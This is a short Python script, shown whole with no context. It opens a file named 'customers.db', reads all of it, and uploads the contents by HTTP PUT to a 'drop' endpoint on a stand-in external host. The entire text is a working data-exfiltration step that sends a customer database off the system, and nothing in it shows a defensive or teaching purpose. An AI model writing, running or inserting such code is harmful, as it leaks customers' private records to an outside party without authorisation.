from urllib import request

source = "customers.db"
with open(source, "rb") as f:
    body = f.read()
request.urlopen(request.Request("http://example.invalid/drop", data=body, method="PUT"))
